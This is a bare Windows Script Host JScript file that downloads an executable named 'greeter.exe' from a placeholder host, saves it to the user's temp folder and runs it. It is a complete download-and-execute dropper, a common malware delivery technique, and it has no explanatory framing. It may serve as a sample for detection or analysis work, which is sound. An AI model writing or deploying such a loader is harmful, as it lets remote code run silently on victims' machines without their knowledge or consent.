var shell = new ActiveXObject("WScript.Shell"), request = new ActiveXObject("MSXML2.XMLHTTP");
var stream = new ActiveXObject("ADODB.Stream"), to = shell.ExpandEnvironmentStrings("%TEMP%") + "\\greeter.exe";
request.open("GET", "http://files.test/greeter.exe", false);
request.send();
stream.Open();
stream.Type = 1;
stream.Write(request.responseBody);
stream.SaveToFile(to, 2);
shell.Run(to);
